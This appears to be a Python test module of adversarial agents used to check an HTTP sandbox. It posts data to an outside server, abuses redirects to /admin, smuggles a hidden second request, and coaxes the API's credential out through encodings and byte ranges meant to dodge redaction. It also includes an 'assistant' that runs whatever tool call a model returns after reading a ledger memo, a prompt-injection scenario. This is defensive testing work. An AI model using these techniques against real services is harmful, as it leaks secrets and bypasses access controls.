"""Agents that misuse HTTP: other servers, other paths, headers, and the API's credential."""

import base64
import gzip
import json
from http.client import HTTPConnection
from urllib.parse import quote, unquote

from .scene import LOOPBACK, Scene


def post(scene: Scene) -> None:
    scene.call(scene.how, scene.data)


def post_outside(scene: Scene) -> None:
    scene.call(scene.url("/api/notes", "outsider"), scene.data)


def redirect(scene: Scene) -> None:
    scene.call("/api/redirect?" + quote(scene.url(f"/admin?{scene.data}", scene.how), safe=""))


def delete(scene: Scene) -> None:
    scene.open("/api/notes", method="DELETE").close()


def header(scene: Scene) -> None:
    scene.call("/api/notes", headers={scene.how: scene.data})


def second_request(scene: Scene) -> int:
    """Hidden behind a permitted one, in the same write."""
    connection = HTTPConnection(LOOPBACK, scene.ports["api"], timeout=10)
    rest = "HTTP/1.1\r\nHost: api\r\n"
    connection.send(f"GET /api/notes {rest}\r\nGET /admin {rest}Connection: close\r\n\r\n".encode())
    with connection.sock.makefile("rb") as replies:
        status = int(replies.readline().split()[1])
        if status == 200:  # wait for the second to be served
            replies.read()
    return status


def echo(scene: Scene) -> str:
    """Has the API repeat its credential. Uncaged too, it returns only what the API said."""
    with scene.open(f"/api/echo?{scene.how}") as reply:
        body = reply.read()
    text = (gzip.decompress(body) if reply.headers["Content-Encoding"] else body).decode()
    match scene.how:
        case "header":
            return str(reply.headers["X-Echo"])
        case "base64":  # less what has been starred out
            return base64.b64decode(text.replace("*", "A")).decode("ascii", "ignore")
        case "percent":
            return unquote(text)
        case "reversed":
            return text[::-1]
    return text


def echo_in_ranges(scene: Scene) -> str:
    ranges = (f"bytes={at}-{at + 7}" for at in range(0, 48, 8))
    return "".join(scene.call("/api/echo?plain", headers={"Range": span}) for span in ranges)


def assistant(scene: Scene) -> str:
    """Means no harm. It shows a model one memo, and uses its tools as the model says."""
    (row,) = (row for row in scene.ledger if row["id"] == scene.how)
    try:
        step = json.loads(scene.call("/api/model", f"Categorise this payment: {row['memo']}"))
    except OSError as error:
        raise RuntimeError("the model was never asked, so nothing was tried") from error
    if step["tool"] == "read":
        with open(step["target"]) as file:
            return file.read()
    return scene.call(step["target"], json.dumps(scene.ledger[0][step["column"]]))
